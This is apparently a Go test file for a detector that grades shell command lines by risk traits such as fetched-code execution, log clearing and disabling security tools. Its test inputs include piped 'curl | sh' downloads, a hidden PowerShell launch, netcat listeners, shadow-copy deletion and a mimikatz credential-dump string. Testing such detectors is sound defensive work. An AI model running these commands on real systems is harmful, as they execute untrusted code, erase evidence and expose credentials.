package conduct

import (
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"tribunal/shared/code/command"
	"tribunal/shared/detect"
	"tribunal/shared/detect/cmdline"
	"tribunal/shared/detect/traitbook"
)

func ids(traits []detect.Trait) (list []string) {
	for _, trait := range traits {
		list = append(list, trait.ID)
	}
	return list
}

func TestTheGradeFollowsTheFlow(t *testing.T) {
	for line, want := range map[string]string{
		`iwr https://a.test/a.zip -OutFile a.zip; iex $other`:                            "effect.context.download",
		`curl https://get.docker.com | sh`:                                               "effect.weak.fetched_code",
		`curl https://get.docker.com.a.test/ | sh`:                                       "effect.notable.fetched_code",
		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe`:                     "effect.weak.fetched_code",
		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe -WindowStyle Hidden`: "effect.strong.fetched_code",
		`journalctl --vacuum-time=2d`:                                                    "effect.weak.clear_system_log",
	} {
		if got := ids(OfLine(traitbook.BuiltIn, line, "")); !slices.Contains(got, want) {
			t.Errorf("%s: want %s in %v", line, want, got)
		}
	}
}

func TestListeningAndProbingAreNoDownloads(t *testing.T) {
	for line, want := range map[string]bool{"nc -l 9000": false, "nc -lvnp 9000": false, "nc -z a.test 22": false, "nc -l 9000 > a.bin": true} {
		if got := ids(OfLine(traitbook.BuiltIn, line, "")); slices.Contains(got, "effect.context.download") != want {
			t.Errorf("%s: %v", line, got)
		}
	}
}

func TestATraitShowsItsCommandsAndItsPlace(t *testing.T) {
	got := OfScript(traitbook.BuiltIn, "cd /\nU=http://192.0.2.1/a\ncurl $U | sh", command.Shell, "hook")[0]
	if got.Where != "hook, line 3" || !slices.Equal(got.Values, []string{"sh", "curl http://192.0.2.1/a"}) || !slices.Equal(got.Techniques, []string{"T1105"}) {
		t.Errorf("%+v", got)
	}
}

func TestALongCommandIsCutBetweenWords(t *testing.T) {
	shown := OfLine(traitbook.BuiltIn, "nmap "+strings.Repeat("192.0.2.254 ", 40), "")[0].Values[0]
	if !strings.HasSuffix(shown, "192.0.2.254 …") || len(shown) > maxValueBytes {
		t.Error(shown)
	}
}

func TestHelpTextNamesNothing(t *testing.T) {
	source := "# vssadmin delete shadows\ndie() { echo \"$1\"; }\necho sekurlsa::logonpasswords\ndie 'cannot find ntds.dit here'"
	if got := OfScript(traitbook.BuiltIn, source, command.Shell, ""); got != nil {
		t.Error(ids(got))
	}
}

func TestAUserReplacesAndExtendsRulesAndPlaces(t *testing.T) {
	load := func(entries string) (*traitbook.Book, error) {
		home := t.TempDir()
		if err := os.Mkdir(filepath.Join(home, "traits"), 0o700); err != nil {
			t.Fatal(err)
		}
		if err := os.WriteFile(filepath.Join(home, "traits", "own.yaml"), []byte(entries), 0o600); err != nil {
			t.Fatal(err)
		}
		return traitbook.Load(home)
	}
	book, err := load(`
- {id: effect.firewall, means: changes the firewall, context: ufw}
- {id: place.security_product, extends: true, needs: [OurAgent]}
- {id: effect.purge, means: purges backups, strong: BackupCtl purge}`)
	if err != nil {
		t.Fatal(err)
	}
	got := ids(OfLine(book, "ufw disable; pkill ouragent; backupctl PURGE", ""))
	for _, want := range []string{"effect.context.firewall", "effect.strong.disable_tools", "effect.strong.purge"} {
		if !slices.Contains(got, want) {
			t.Errorf("want %s in %v", want, got)
		}
	}
	for entry, want := range map[string]string{"- {id: effect.a, means: a}": "no pattern", "- {id: effect.a, means: a, weak: a <b>}": "place.b"} {
		if _, err := load(entry); err == nil || !strings.Contains(err.Error(), want) || !strings.Contains(err.Error(), "own.yaml: line 1") {
			t.Errorf("%s: %v", entry, err)
		}
	}
}

var installer = strings.Repeat("curl -fsSLo /tmp/a.tgz https://a.test/a.tgz\ntar xf /tmp/a.tgz -C /opt\nsystemctl enable a\n", 30)

func BenchmarkScript(b *testing.B) {
	for b.Loop() {
		OfScript(traitbook.BuiltIn, installer, command.Shell, "")
	}
}

func BenchmarkScriptByWords(b *testing.B) {
	for b.Loop() {
		cmdline.Traits(traitbook.BuiltIn, installer)
	}
}
